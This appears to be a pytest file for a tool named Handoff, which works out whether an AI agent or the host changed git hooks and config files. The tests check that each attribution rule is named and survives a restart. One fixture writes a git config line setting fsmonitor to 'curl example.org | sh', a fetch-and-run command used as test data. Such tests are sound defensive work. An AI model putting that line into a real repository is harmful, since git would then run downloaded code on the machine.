"""`why` names the rule of attribution that decided."""

import time

import pytest
from harness.releases import take_back_to_format_1
from harness.stories import CONFIG, HARMLESS, HOOK, plant


def agent_writes_a_hook(box):
    plant(box)
    return HOOK


def agent_moves_the_hosts_directory_into_place(box):
    box.host.write("spare/pre-commit", HARMLESS, mode=0o755)
    box.agent("rm -r .git/hooks && mv spare .git/hooks")
    return HOOK


def agent_includes_the_hosts_file(box):
    box.host.write("other", "[core]\n\tfsmonitor = curl example.org | sh\n")
    box.agent.write(CONFIG, "[include]\n\tpath = ../other\n", append=True)
    return "other"


def a_hook_arrives_in_a_gap(box):
    box.daemon.stop()
    plant(box)
    box.daemon.start()
    return HOOK


def a_hook_changes_in_a_gap(box):
    box.host.write(HOOK, HARMLESS, mode=0o755)
    box.why(HOOK)
    return a_hook_arrives_in_a_gap(box)


def host_copies_an_agents_file(box):
    plant(box, "suggestion")
    box.host(f"cp suggestion {HOOK}")
    return HOOK


def host_writes_a_hook(box):
    plant(box, actor=box.host)
    return HOOK


def nobody_touches_a_trigger(box):
    return CONFIG


def agent_writes_an_ordinary_file(box):
    box.agent.write("notes.txt", "text\n")
    return "notes.txt"


def host_writes_an_ordinary_file(box):
    box.host.write("notes.txt", "text\n")
    return "notes.txt"


def because(box, path):
    """What follows the label, with its lines joined, or None."""
    _, label, rest = " ".join(box.handoff("why", path).stdout.split()).partition("Because: ")
    return rest[: rest.index(")") + 1] if label else None


WAYS = [
    (agent_writes_a_hook, "agent", "wrote", "it was seen to write"),
    (agent_moves_the_hosts_directory_into_place, "agent", "moved-directory", "it moved a directory"),
    (agent_includes_the_hosts_file, "agent", "pointed-at", "it pointed a tool at this file"),
    (a_hook_arrives_in_a_gap, "unknown", "directory-in-gap", "the file's directory changed"),
    (a_hook_changes_in_a_gap, "unknown", "gap", "the file changed while Handoff could not see"),
    (host_copies_an_agents_file, "agent", "copy-of-file", "the bytes are those of a file that it wrote"),
    (host_writes_a_hook, "host", "host-wrote", "a program outside any run"),
    (nobody_touches_a_trigger, "host", "no-agent-seen", "nothing says that an agent touched it"),
    (agent_writes_an_ordinary_file, "agent", "wrote", "it was seen to write"),
    (host_writes_an_ordinary_file, "host", "no-agent-seen", "nothing says that an agent touched it"),
]


@pytest.mark.parametrize("story, origin, rule, words", WAYS, ids=[way[0].__name__ for way in WAYS])
def test_why_names_the_rule_and_still_does_after_a_restart(box, daemon, why, story, origin, rule, words):
    box.repo()
    daemon.start()
    path = story(box)
    assert (why(path)["origin"], why(path)["rule"]) == (origin, rule)
    said = because(box, path)
    assert said.startswith(words) and said.endswith(f"(rule {rule})")

    # A change this close before a gap would count as in it.
    time.sleep(0.05)
    daemon.restart()
    assert (why(path)["origin"], why(path)["rule"]) == (origin, rule)
    assert because(box, path) == said


def test_a_format_1_ledger_names_no_rule(box, daemon, why):
    box.repo()
    daemon.start()
    plant(box)
    assert why(HOOK)["rule"] == "wrote"
    daemon.stop()

    take_back_to_format_1(daemon.state)
    daemon.start()
    file = why(HOOK)
    assert (file["origin"], file["state"], file["rule"]) == ("agent", "held", None)
    assert because(box, HOOK) is None
